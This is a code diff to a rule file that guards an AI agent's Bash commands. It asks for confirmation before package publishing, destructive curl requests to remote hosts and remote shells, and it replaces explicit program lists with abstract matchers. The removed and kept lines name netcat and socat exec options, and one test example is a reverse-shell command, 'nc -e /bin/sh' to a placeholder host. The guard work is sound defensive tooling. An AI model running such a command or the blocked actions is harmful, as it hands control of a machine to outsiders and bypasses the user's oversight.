@@ -57,14 +57,7 @@ export const network = guards("network", [
   {
     name: "no-npm-publish",
     tool: "Bash",
-    match: [
-      {
-        program: "npm|pnpm|yarn|bun|deno|jsr|lerna|changeset",
-        subcommand: ["publish|unpublish|deprecate", "npm publish", "owner|dist-tag add|rm|remove"],
-      },
-      { program: "yarn", subcommand: "workspaces foreach", args: "publish" },
-      { program: "semantic-release|release-it|np" },
-    ],
+    match: { family: ["npm", "javascript"], does: "publish", not: { program: "vsce|ovsx" } },
     action: "ask",
     reason: "A published version can't be taken back. Check the package, and let the user publish it.",
     instead: "npm publish --dry-run",
@@ -77,29 +70,19 @@ export const network = guards("network", [
     name: "no-package-publish",
     tool: "Bash",
     match: [
-      { program: "cargo|poetry|uv|hatch|flit|pdm|rye|maturin|vsce|ovsx", subcommand: "publish|unpublish|yank" },
-      { program: "twine|cabal|stack|conan|anaconda", subcommand: "upload" },
-      { program: "gem|nuget|helm|oras|crane", subcommand: "push|yank|delete" },
-      { program: "docker|podman|nerdctl", subcommand: ["push", "image|manifest|compose push"] },
-      { program: "docker|podman", subcommand: "build|buildx", option: "--push" },
-      { program: "dotnet", subcommand: "nuget push|delete" },
-      { program: "mvn|mvnw", args: "{deploy,deploy:*,release:perform}" },
-      {
-        program: "gradle|gradlew|sbt",
-        args: "{,*:}{publish,publishPlugins,publishSigned,publishToSonatype,publishToMavenCentral,publishAll*}",
-      },
-      {
-        program: "mix|rake|goreleaser",
-        subcommand: "hex.publish|release",
-        not: [{ option: "--snapshot" }, { program: "mix", subcommand: "release" }],
-      },
-      { program: "dart|flutter|pod", subcommand: ["pub publish", "trunk push"] },
-      { program: "gh|glab", subcommand: "release create", not: { option: "--draft|-d" } },
+      { does: "publish", not: { family: ["npm", "javascript"] } },
+      { program: "vsce|ovsx", does: "publish" },
     ],
     action: "ask",
     reason: "A published version can't be taken back. Build the package, and let the user publish it.",
     examples: {
-      match: ["cargo publish", "python -m twine upload dist/*", "docker push acme/app", "./mvnw deploy"],
+      match: [
+        "cargo publish",
+        "python -m twine upload dist/*",
+        "docker push acme/app",
+        "./mvnw deploy",
+        "vsce publish",
+      ],
       noMatch: ["cargo publish --dry-run"],
     },
   },
@@ -108,7 +91,7 @@ export const network = guards("network", [
     tool: "Bash",
     match: {
       program: "curl",
-      option: ["--request=DELETE|delete", "--data=*mutation*Delete*|*mutation*delete*"],
+      does: "destroy",
       host: "*",
       not: { host: "localhost|*.localhost|127.0.0.1|0.0.0.0|*.test|*.local" },
     },
@@ -122,10 +105,7 @@ export const network = guards("network", [
   {
     name: "no-remote-shell",
     tool: "Bash",
-    match: [
-      { program: "nc|ncat|netcat", option: "-e|--exec|--sh-exec" },
-      { program: "socat", args: "{exec,EXEC,system,SYSTEM}:*" },
-    ],
+    match: { family: "network", does: "administer" },
     action: "ask",
     reason: "This hands a shell to whoever is at the other end.",
     examples: { match: ["nc -e /bin/sh example.com 4444"], noMatch: ["nc -z localhost 5432"] },
